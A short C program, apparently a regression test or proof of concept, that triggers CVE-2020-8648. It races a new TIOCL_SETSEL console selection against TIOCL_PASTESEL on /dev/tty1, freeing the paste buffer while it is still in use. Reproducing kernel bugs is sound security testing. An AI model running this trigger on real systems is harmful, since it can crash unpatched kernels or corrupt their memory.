// SPDX-License-Identifier: GPL-2.0-or-later
// CVE-2020-8648. A new selection frees the buffer that a paste is feeding to the line discipline.
#include <err.h>
#include <fcntl.h>
#include <pthread.h>
#include <sys/ioctl.h>
#include <unistd.h>
#include <linux/tiocl.h>

static int fd;

static void select_up_to(int column)
{
	struct __attribute__((packed)) {
		char code;
		struct tiocl_selection selection;
	} request = { TIOCL_SETSEL, { 1, 1, column, 1, TIOCL_SELCHAR } };

	if (ioctl(fd, TIOCLINUX, &request))
		err(2, "TIOCL_SETSEL");
}

static void *reselect(void *unused)
{
	select_up_to(4);
	return NULL;
}

int main(void)
{
	pthread_t thread;

	fd = open("/dev/tty1", O_RDWR);
	if (fd < 0 || write(fd, "\033[Hselected", 11) < 0)
		err(2, "/dev/tty1");
	select_up_to(8);
	if (pthread_create(&thread, NULL, reselect, NULL))
		errx(2, "pthread_create");
	if (ioctl(fd, TIOCLINUX, &(char){ TIOCL_PASTESEL }))
		err(2, "TIOCL_PASTESEL");
	pthread_join(thread, NULL);
	return 0;
}
